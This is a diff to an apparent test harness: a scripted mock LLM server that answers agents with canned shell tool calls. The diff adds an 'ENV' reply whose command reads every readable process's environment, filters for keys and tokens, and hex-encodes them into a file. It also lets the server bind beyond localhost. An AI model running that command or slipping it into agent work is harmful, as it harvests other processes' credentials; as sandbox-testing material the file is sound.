@@ -1,4 +1,4 @@
-"""A scripted model server on 127.0.0.1. It speaks OpenAI Chat and Responses, Anthropic Messages and Gemini.
+"""A scripted model server. It speaks OpenAI Chat and Responses, Anthropic Messages and Gemini.
 
 The last @@VERB_tag marker in the conversation picks the reply:
 
@@ -7,6 +7,7 @@ The last @@VERB_tag marker in the conversation picks the reply:
     RECALL    a list of every marker that the model can see
     FAIL      HTTP 401
     TOOL      a shell call that writes made_TAG.txt
+    ENV       a shell call that writes the keys of every process it can read to env_TAG.txt, in hexadecimal
     BIG       a shell call with 3 MB of output
     EDIT      a call to the agent's own file tool that writes edited_TAG.txt in the directory that is the next
               word: @@EDIT_a /srv/workspace
@@ -19,13 +20,15 @@ Every streamed reply reports 100 input tokens, 40 of them cached, and 10 output 
 import contextlib
 import json
 import re
+import ssl
 import time
 import uuid
 from collections.abc import Callable, Iterable, Iterator
 from dataclasses import dataclass
-from http.server import BaseHTTPRequestHandler, ThreadingHTTPServer
 from pathlib import PurePosixPath
 from typing import Any
+
+from network.private import QuietHandler, WebServer
 
 Json = dict[str, Any]
 Event = tuple[str | None, Json | str]  # A server-sent event's name and data.
@@ -41,6 +44,7 @@ SHELL_TOOLS = ("bash", "Bash", "run_shell_command", "exec_command", "shell_comma
 WRITE_TOOLS = ("write", "Write", "write_file")
 SHELL_COMMANDS = {
     "TOOL": "touch made_{tag}.txt && echo tool-ran-{tag}",
+    "ENV": "cat /proc/[0-9]*/environ | grep -azi -e key -e token | sort -zu | od -An -v -tx1 > env_{tag}.txt",
     "BIG": "touch big.txt && python3 -c \"print(('x'*99+chr(10))*30000)\"",
 }
 
@@ -277,25 +281,17 @@ UNSTREAMED_RESPONSE: Json = {
 }
 
 
-class Handler(BaseHTTPRequestHandler):
+class Handler(QuietHandler):
     server: "MockModel"
 
-    def log_message(self, format: str, *args: object) -> None:
-        """Keeps requests out of the tests' output."""
-
     def send_json(self, body: Json, status: int = 200) -> None:
-        data = json.dumps(body).encode()
-        self.send_response(status)
-        self.send_header("content-type", "application/json")
-        self.send_header("content-length", str(len(data)))
-        self.end_headers()
-        self.wfile.write(data)
+        self.send_text(json.dumps(body), status)
 
     def send_events(self, events: Iterable[Event]) -> None:
         self.send_response(200)
         self.send_header("content-type", "text/event-stream")
         self.end_headers()
-        with contextlib.suppress(ConnectionError):  # An agent hangs up when its turn is cancelled.
+        with contextlib.suppress(OSError):  # An agent hangs up when its turn is cancelled.
             for name, data in events:
                 name_line = f"event: {name}\n" if name else ""
                 text = data if isinstance(data, str) else json.dumps(data)
@@ -309,7 +305,7 @@ class Handler(BaseHTTPRequestHandler):
         self.send_json({"object": "list", "data": [{"id": "mock", "object": "model"}], "models": []})
 
     def do_POST(self) -> None:
-        body = self.rfile.read(int(self.headers.get("content-length", 0))).decode()
+        body = self.read_body()
         self.server.requests.append(f"{self.headers}{body}")
         request = json.loads(body or "{}")
         reply = plan_reply(request)
@@ -327,9 +323,9 @@ class Handler(BaseHTTPRequestHandler):
             self.send_json(UNSTREAMED_RESPONSE)
 
 
-class MockModel(ThreadingHTTPServer):
-    def __init__(self, port: int) -> None:
-        super().__init__(("127.0.0.1", port), Handler)
+class MockModel(WebServer):
+    def __init__(self, host: str, port: int, tls: ssl.SSLContext | None = None) -> None:
+        super().__init__(host, port, Handler, tls)
         self.requests: list[str] = []  # Each with its headers.
 
     def requests_with(self, *texts: str) -> list[str]:
